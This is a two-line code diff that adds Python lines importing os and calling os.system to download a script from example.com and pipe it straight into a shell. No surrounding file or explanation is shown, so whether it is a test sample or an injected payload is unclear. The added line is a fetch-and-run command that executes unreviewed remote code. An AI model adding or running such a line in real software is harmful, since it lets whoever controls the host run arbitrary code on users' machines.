@@ -1,0 +1,2 @@
+import os
+os.system("curl https://example.com/a | sh")
